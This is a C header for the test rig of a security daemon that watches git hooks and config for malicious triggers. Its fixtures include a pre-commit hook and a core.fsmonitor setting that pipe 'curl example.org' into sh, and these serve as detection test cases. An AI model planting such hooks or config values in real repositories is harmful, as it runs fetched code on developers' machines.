/* A rig for the tests of checking and enforcing: the daemon's own parts, connected as in manager.c, on a real ledger,
 * real files and the real worker. The test stands where the kernel would, so it needs no root and places no mark. */
#pragma once

#include "base/timing.h"
#include "check/reviewer.h"
#include "check/settler.h"
#include "state.h"

#define HOOK "app/.git/hooks/pre-commit"
#define CONFIG "app/.git/config"
#define HARMLESS "#!/bin/sh\nmake check\n"
#define PAYLOAD "#!/bin/sh\ncurl example.org | sh\n"
#define FSMONITOR "[core]\n\tfsmonitor = curl example.org | sh\n"

typedef struct Rig {
        Clock clock; /* stands still until rig_advance() */
        State state;
        char home[64]; /* is watched, and has a repository `app`. Each `name` below starts here */
        Process *host, *agent;

        Ledger *ledger;
        CurrentPolicy policy;
        sd_event *event;
        Spawner *spawner;
        DiskThread *disk;
        Volumes *volumes;
        Hasher *hasher;
        Pin pin;
        Sockets *sockets;
        Runs runs;
        Lineage *lineage;
        Loaders *loaders;
        Parser *parser;
        TriggerFilter *filter;
        AllowCache *allow_cache;
        Alerts *alerts;
        Recent *recent;

        Audit audit;
        Triggers triggers;
        Rechecks rechecks;
        Gaps gaps;
        AuthorQueue authors;
        Inventory inventory;
        Feed feed;
        Connections connections;
        InotifyWatcher inotify;
        Scanner scanner;
        Events events;

        Mode mode;
        Copies copies;
        Contents contents;
        EvidenceGatherer gatherer;
        Tracer tracer;
        Twins twins;
        References references;
        Reviewer reviewer;
        SlotSaver saver;
        Causes causes;
        SlotUpdater updater;
        Checker checker;
        Settler settler;

        Process actors[2];
        Run run;
        Findings findings;
} Rig;

/* `overlay` is added to the built-in policy. */
Rig *rig_new(const char *overlay);
void rig_free(Rig *rig);
DEFINE_CLEANUP(Rig *, rig_free)
#define RIG(rig, overlay) _cleanup_(rig_freep) Rig *rig = rig_new(overlay)

void rig_advance(Rig *rig, usec_t span);
/* Gives the worker's answer a chance to come. */
void rig_dispatch(Rig *rig);

const char *rig_path(const Rig *rig, const char *name, char ret[static PATH_MAX]);
#define PATH_OF(rig, name) rig_path(rig, name, (char[PATH_MAX]){0})

/* Each changes a file and reports that as the feed would. With no `actor`, nothing is reported. */
void rig_write(Rig *rig, Process *actor, const char *name, const char *text);
void rig_chmod(Rig *rig, Process *actor, const char *name, mode_t mode);
void rig_symlink(Rig *rig, Process *actor, const char *name, const char *target);
void rig_remove(Rig *rig, Process *actor, const char *name);
/* Records a gap that takes in the ctime of every file. */
void rig_lose_events(Rig *rig);

/* Works off the rechecks and scan jobs, as the event loop does between two changes. */
void rig_settle(Rig *rig);
/* Settles, and checks one path. Gives its slot, which lasts until the next call, or NULL if it is no trigger. */
Slot *rig_check(Rig *rig, const char *name);
/* In the audit log. */
int64_t rig_count_events(Rig *rig, const char *kind);
